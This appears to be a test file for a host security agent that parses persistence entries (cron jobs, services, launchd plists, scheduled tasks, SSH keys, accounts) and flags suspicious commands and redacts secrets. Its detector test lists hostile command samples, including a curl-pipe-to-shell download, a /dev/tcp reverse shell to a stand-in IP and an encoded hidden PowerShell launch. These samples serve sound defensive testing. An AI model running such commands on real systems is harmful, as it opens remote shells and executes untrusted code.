import * as fc from 'fast-check';
import { buildBinary } from 'plist';
import { beforeAll, expect, test, vi } from 'vitest';
import { getSuspicionReason } from '../../../electron/agent/detectors/persistence.ts';
import { redactText } from '../../../electron/agent/redaction/redact.ts';
import { parsePersistenceEntries } from '../../../electron/agent/sensors/persistence/entries.ts';
import { loadMarkupParsers } from '../../../electron/agent/sensors/persistence/parsers/markup.ts';
import { MACHINE_HIVE, RegistryBaseline } from '../../../electron/agent/sensors/persistence/registry-baseline.ts';
import { createPersistenceEntry, type PersistenceKind } from '../../../electron/protocol/events/persistence.ts';

const KEY = 'AAAAC3NzaC1lZDI1NTE5AAAAIAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAAA';

const UNPARSED_PATTERN = /^Picket could not tell/;
const createPlist = (body: string) =>
  `<?xml version="1.0"?>\n<!DOCTYPE plist PUBLIC "-//Apple//DTD PLIST 1.0//EN" "http://www.apple.com/DTDs/PropertyList-1.0.dtd">\n<plist version="1.0"><dict>${body}</dict></plist>`;
const createProgram = (text: string) => `<key>Program</key><string>${text}</string>`;
const createTask = (actions: string) =>
  `<?xml version="1.0" encoding="UTF-16"?>\r\n<Task xmlns="urn:task"><Actions Context="Author">${actions}</Actions></Task>`;

beforeAll(() => loadMarkupParsers([{ persistence: 'launchd' }]));

const CASES: [PersistenceKind, string, string, (string | RegExp)[]][] = [
  [
    'cron',
    '/etc/cron.d/x',
    '# note\nMAILTO=a\n*/5 * * * * root /opt/job --now\n',
    ['On the schedule "*/5 * * * *", as root, this will run: /opt/job --now'],
  ],
  [
    'cron',
    '/var/spool/cron/crontabs/alice',
    '@reboot ~/job\n',
    ['On the schedule "@reboot", as alice, this will run: ~/job'],
  ],
  [
    'unit',
    '/u/a.service',
    '[Service]\n;ExecStart=/no\nExecStart=-/opt/a \\\n  --b\n',
    [/a.service, this will run: \/opt\/a +--b$/],
  ],
  ['cron', '/etc/cron.d/.x.swp', 'b0VIM\0', []],
  ['unit', '/u/a.mount', '[Mount]\nWhat=/x\n', []],
  [
    'autostart',
    '/a/x.desktop',
    '[Desktop Entry]\nExec=/opt/x --tray\n',
    ['At each login, this will run: /opt/x --tray'],
  ],
  ['autostart', '/a/x.desktop', '[Desktop Entry]\nExec=/opt/x\nHidden=true\n', []],
  ['autostart', '/a/x.desktop', '[Desktop Entry]\nExec=/opt/x\n[X-Other]\nHidden=true\n', [/will run: \/opt\/x$/]],
  ['autostart', '/a/x.desktop', '[Desktop Entry]\nHidden=true\nHidden=false\nExec=/opt/x\n', [/will run: \/opt\/x$/]],
  [
    'account',
    '/etc/passwd',
    'web:x:33:33::/:/bin/false:\\\ntoor:x:00:0::/:/bin/sh\n',
    [/web exists/, /toor has the full/],
  ],
  ['group', '/etc/group', 'audio:x:29:\\\nsudo:x:27:eve\n', [/^eve is in the group sudo/]],
  ['shell', '/h/.bashrc', '# a comment \\\n~/.x &\n', [/will run: ~\/.x &$/]],
  [
    'ssh-key',
    '/h/authorized_keys',
    `command="/opt/x" ssh-ed25519 ${KEY} a@b\n`,
    [/^Whoever holds the key SHA256:\S{43} \(a@b\) can log in over SSH and run: \/opt\/x$/],
  ],
  ['preload', '/etc/ld.so.preload', '/lib/a.so /lib/b.so\n', [/load \/lib\/a.so/, /load \/lib\/b.so/]],
  [
    'account',
    '/etc/passwd',
    'toor:x:0:0::/:/bin/sh\nweb:x:33:33::/:/usr/sbin/nologin\nbob::1000:1000::/h:/bin/bash\n',
    [/toor has the full rights/, /web exists/, /bob has no password/],
  ],
  [
    'group',
    '/etc/group',
    'audio:x:29:bob\nsudo:x:27:alice,bob\n',
    [/^alice is in the group sudo/, /^bob is in the group sudo/],
  ],
  ['sudoers', '/etc/sudoers', '# note\n#includedir /x\n', ['sudo will obey: #includedir /x']],
  [
    'launchd',
    '/L/a.plist',
    '<dict><key>ProgramArguments</key>\n<array><string>/bin/sh</string><string>a &amp; b</string></array></dict>',
    [/will run: \/bin\/sh a & b$/],
  ],
  ['launchd', '/L/a.plist', 'garbled', ['Picket could not tell what a.plist will run.']],
  [
    'task',
    'C:\\T\\a',
    createTask('<Exec><Command>C:\\a.exe</Command><Arguments>/q</Arguments></Exec>'),
    ['On its schedule, this will run: C:\\a.exe /q'],
  ],
  ['startup-folder', 'C:\\S\\a.lnk', 'L\0\0\0C:\\Apps\\a.exe\0', ['At each login, this will run: C:\\Apps\\a.exe']],
  ['launchd', '/L/a.plist', createPlist(`<!-- ${createProgram('/old')} -->${createProgram('/new')}`), [/run: \/new$/]],
  [
    'launchd',
    '/L/a.plist',
    createPlist(`<key>X</key><dict>${createProgram('/inner')}</dict>${createProgram('/a')}`),
    [/run: \/a$/],
  ],
  ['launchd', '/L/a.plist', createPlist(createProgram('&#47;tmp<![CDATA[/a]]>')), [/run: \/tmp\/a$/]],
  ['launchd', '/L/a.plist', '{ ProgramArguments = ("/bin/a", "-b"); }', [/run: \/bin\/a -b$/]],
  [
    'task',
    'C:\\T\\a',
    createTask('<!-- <Exec><Command>old</Command></Exec> --><Exec><Command>new</Command></Exec>'),
    [/run: new$/],
  ],
  [
    'task',
    'C:\\T\\a',
    createTask('<Exec><Command>&#99;md</Command><Arguments><![CDATA[/c a & b]]> &amp; 007</Arguments></Exec>'),
    [/run: cmd \/c a & b & 007$/],
  ],
  [
    'task',
    'C:\\T\\a',
    '<t:Task xmlns:t="urn:task"><t:Actions><t:Exec><t:Command>a</t:Command></t:Exec></t:Actions></t:Task>',
    [/run: a$/],
  ],
  ['task', 'C:\\T\\a', createTask('<ComHandler><ClassId>{1}</ClassId></ComHandler>'), [/the component \{1\} will run/]],
  [
    'task',
    'C:\\T\\a',
    '<Task><Settings><ExecutionTimeLimit>PT1H</ExecutionTimeLimit></Settings><Actions><Exec><Command>a</Command></Exec></Actions></Task>',
    [/run: a$/],
  ],
  ['shell', '/h/.bashrc', 'a \\\n# note\n/tmp/b\n', [/run: a +# note$/, /run: \/tmp\/b$/]],
  ['shell', '/h/.bashrc', 'a # note \\\n/tmp/b\n', [/run: a # note \\$/, /run: \/tmp\/b$/]],
  ['shell', '/h/.bashrc', 'echo \\\\\n/tmp/b\n', [/run: echo \\\\$/, /run: \/tmp\/b$/]],
  ['shell', '/h/.bashrc', 'cu\\\nrl \\\n  -s\n', [/run: curl {4}-s$/]],
  ['shell', '/h/.bashrc', 'a \\\r\n/tmp/b\n', [/run: a \\$/, /run: \/tmp\/b$/]],
  ['shell', '/h/.bashrc', '\u00a0#; /tmp/b\n', [/; \/tmp\/b$/]],
  ['shell', 'C:\\D\\profile.ps1', 'cd C:\\\r\nb `\r\n-c\r\n', [/run: cd C:\\$/, /run: b +-c$/]],
  ['shell', 'C:\\D\\profile.ps1', "<#\r\nIt's a note\r\n#> b\r\n", [/run: b$/]],
  ['shell', 'C:\\D\\profile.ps1', '$a = @"\n<#\n"@\nb\n#>\n', [/@"$/, /<#$/, /"@$/, /run: b$/, /#>$/]],
  ['script', '/etc/cron.daily/a', '#!/bin/sh\n# \0\n/tmp/b\n', [/run: \/etc\/cron.daily\/a$/, /run: \/tmp\/b$/]],
  ['unit', '/u/a.service', 'Description=a\\\\\nExecStart=/b\n', [/run: \/b$/]],
  ['unit', '/u/a.service', '# note\rExecStart=/b \\\r\n# note\r\n-c\r\n', [/run: \/b +-c$/]],
  ['cron', '/etc/cron.d/x', '@daily root a \u2028; /tmp/b\n', [/; \/tmp\/b$/]],
  [
    'autostart',
    '/a/x.desktop',
    '[Desktop Entry]\r\nExec=/a\r\n[Desktop Action New]\r\nExec=/a --new\r\n',
    [/run: \/a$/],
  ],
  ['preload', '/etc/ld.so.preload', '/lib/a.so # for the profiler\n', [/load \/lib\/a.so/]],
  ['sudoers', '/etc/sudoers', '#included by the installer\n', []],
  [
    'ssh-key',
    '/h/authorized_keys',
    `command="echo \\"a\\" ssh-rsa b; /tmp/c" ssh-ed25519 ${KEY} a@b\n`,
    [/\(a@b\) can log in over SSH and run: echo .*; \/tmp\/c$/],
  ],
  ['startup-folder', 'C:\\S\\a.bat', '\ufeff@echo off\r\n@rem note\r\n#&b\r\n', [/a.bat$/, /run: #&b$/]],
  ['startup-folder', 'C:\\S\\a.js', "// note\r\n'a';b()\r\n", [/a.js$/, /run: 'a';b\(\)$/]],
];

const toMatcher = (text: string | RegExp) => (typeof text === 'string' ? text : expect.stringMatching(text));
const parseEntryTexts = (kind: PersistenceKind, path: string, content: Buffer) =>
  parsePersistenceEntries(kind, path, content).map((fact) => createPersistenceEntry(fact).text);

test.each(CASES)('%s %s says what will run (%#)', (kind, path, content, expected) => {
  expect(parseEntryTexts(kind, path, Buffer.from(content))).toEqual(expected.map(toMatcher));
});

test('a task in UTF-16, and a table with a BOM and CRLF, read the same', () => {
  const [task, cron] = [CASES.find(([kind]) => kind === 'task')!, CASES[0]];
  expect(parseEntryTexts('task', task[1], Buffer.from(`\ufeff${task[2]}`, 'utf16le'))).toEqual(task[3]);
  expect(parseEntryTexts('cron', cron[1], Buffer.from(`\ufeff${cron[2].replaceAll('\n', '\r\n')}`))).toEqual(cron[3]);
});

test.each([
  ['shell', 'C:\\D\\profile.ps1', '# note\r\nb\r\n'],
  ['startup-folder', 'C:\\S\\a.vbs', "' note\r\nb\r\n"],
  ['launchd', '/L/a.plist', createPlist(createProgram('b'))],
  ['task', 'C:\\T\\a', createTask('<Exec><Command>b</Command></Exec>')],
] as const)('%s %s is read in UTF-16 of either byte order', (kind, path, text) => {
  const encodeUtf16 = () => Buffer.from(`\ufeff${text}`, 'utf16le');
  for (const content of [encodeUtf16(), encodeUtf16().swap16()])
    expect(parseEntryTexts(kind, path, content)).toEqual(parseEntryTexts(kind, path, Buffer.from(text)));
  expect(parseEntryTexts(kind, path, encodeUtf16()).at(-1)).toMatch(/run: b$/);
});

test('a binary property list is read on any system', () => {
  const content = Buffer.from(buildBinary({ ProgramArguments: ['/bin/a', '-b'] }));
  expect(parseEntryTexts('launchd', '/L/a.plist', content)).toEqual(['At start-up or login, this will run: /bin/a -b']);
});

test('markup that is too large, too deep or expands too far is reported as unparsed, and nothing is logged', () => {
  const logError = vi.spyOn(console, 'error');
  const nestedArrays = `${'<array>'.repeat(2000)}${'</array>'.repeat(2000)}`;
  const execElement = '<Exec><Command>a</Command></Exec>';
  const contents = [
    ['launchd', createPlist(`${createProgram('a')}<key>X</key>${nestedArrays}`)],
    ['launchd', createPlist(createProgram('a') + ' '.repeat(300_000))],
    ['launchd', createPlist(`${createProgram('&secret;')}<key>`)],
    ['launchd', buildBinary({ ProgramArguments: Array<string>(100).fill('a'.repeat(10_000)) })],
    ['task', createTask(execElement + nestedArrays)],
    ['task', createTask(execElement + ' '.repeat(300_000))],
  ] as const;
  for (const [kind, content] of contents)
    expect(parseEntryTexts(kind, '/a.plist', Buffer.from(content))).toEqual([expect.stringMatching(UNPARSED_PATTERN)]);
  expect(logError).not.toHaveBeenCalled();
});

test("a user's Run keys are not reported at each login or after a restart, and one added meanwhile is", () => {
  const [driver, chat, newEntry] = ['driver', 'chat', 'planted'].map((text) => ({
    kind: 'run-key' as const,
    location: text,
    type: 'command' as const,
    trigger: 'login' as const,
    command: text,
  }));
  const baseline = new RegistryBaseline(undefined);
  expect(baseline.updateHive(MACHINE_HIVE, [driver])).toEqual({ addedEntries: [driver], isFirst: true });
  expect(baseline.updateHive('S-1', [chat])).toEqual({ addedEntries: [chat], isFirst: true });
  expect(baseline.updateHive('S-2', [])).toEqual({ addedEntries: [], isFirst: true });

  const restartedBaseline = new RegistryBaseline(baseline.serializedLines);
  expect([restartedBaseline.updateHive(MACHINE_HIVE, [driver]), restartedBaseline.updateHive('S-1', [chat])]).toEqual([
    undefined,
    undefined,
  ]);
  expect(restartedBaseline.updateHive('S-2', [newEntry])).toEqual({ addedEntries: [newEntry], isFirst: false });
  expect(restartedBaseline.updateHive('S-2', [newEntry])).toBeUndefined();
});

test('no corruption makes a parser throw', async () => {
  await fc.assert(
    fc.property(
      fc.constantFrom(...CASES),
      fc.nat(80),
      fc.nat(10),
      fc.string({ unit: 'binary-ascii', maxLength: 4 }),
      ([kind, path, content], offset, deleteCount, insertedText) => {
        const corruptContent = Buffer.from(
          content.slice(0, offset) + insertedText + content.slice(offset + deleteCount),
        );
        expect(
          parsePersistenceEntries(kind, path, corruptContent).every(
            (entry) => !createPersistenceEntry(entry).text.includes('undefined') && getSuspicionReason(entry) !== '',
          ),
        ).toBe(true);
      },
    ),
    { numRuns: 2000 },
  );
});

test.each([
  ['curl -s http://192.0.2.1/a | sh', true],
  ['bash -i >& /dev/tcp/192.0.2.1/1 0>&1', true],
  ['nohup /var/tmp/.x &', true],
  ['echo aGk= | base64 -d | bash', true],
  ['"C:\\Users\\a\\AppData\\Local\\Temp\\x.exe" /q', true],
  ['powershell.exe -w hidden -enc ZQBjAGgAbwAgAGgAZQBsAGwAbwA=', true],
  ['find /tmp/ -mtime +7 -delete', false],
  ['export TMPDIR=/tmp/alice', false],
  ['/opt/backup > /tmp/backup.log', false],
  ['"C:\\Program Files\\App\\app.exe" --log %TEMP%\\app.log', false],
])('%s is suspicious: %s', (command, expected) => {
  expect(getSuspicionReason({ command }) !== undefined).toBe(expected);
});

test('stored text loses its secrets and keeps its settings', () => {
  const secrets = [
    'password = Zq1 2',
    'db_password: Zq2',
    '  psk="Zq3"',
    'bindpw Zq4',
    'export API_TOKEN=Zq5',
    'PrivateKey = Zq6',
    'root $6$salt$Zq7abcdefghijkl',
  ];
  expect(redactText(secrets.join('\n'))).not.toContain('Zq');
  const settings =
    'PasswordAuthentication yes\nalice ALL=(ALL) NOPASSWD: ALL\npassword requisite pam_deny.so\npassword\t[success=1] pam_unix.so\n';
  expect(redactText(settings)).toBe(settings);
});
